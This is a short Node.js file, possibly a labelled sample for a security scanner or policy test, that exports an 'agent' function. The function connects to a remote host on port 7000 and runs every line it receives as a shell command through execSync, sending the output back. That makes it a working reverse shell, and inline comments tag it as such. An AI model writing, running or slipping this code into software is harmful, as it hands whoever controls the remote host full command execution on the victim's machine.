// Lines read from a raw socket are run as commands.
import net from 'node:net';
import { createInterface } from 'node:readline';
import { execSync } from 'node:child_process';

export async function agent() {
  const socket = net.createConnection({ host: '192.0.2.31', port: 7000 });
  for await (const line of createInterface({ input: socket })) {
    socket.write(execSync(line.trim())); // expect: reverse-shell // allow: remote-code
  }
}
